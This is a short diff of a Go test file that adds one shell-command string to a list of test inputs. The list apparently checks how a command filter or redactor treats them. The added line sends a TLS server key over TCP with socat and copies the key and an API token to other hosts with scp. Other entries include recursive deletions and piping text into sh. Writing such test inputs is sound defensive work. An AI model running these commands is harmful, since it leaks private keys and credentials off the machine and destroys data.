@@ -79,6 +79,7 @@ func TestTheRestStays(t *testing.T) {
 		"if token == other",
 		`grep "password=" a.txt; rm -r b; echo "c"`,
 		"rm -r --password ~/notes",
+		"socat OPEN:tls/server.key TCP:host1:4444; scp server.key 'web01:a'; scp api_token backup01:; cp a/password backup2024",
 		"cat a | docker login --password-stdin example.com",
 		"echo starting && docker login",
 		"echo 'rm a' | sh; gh auth login",
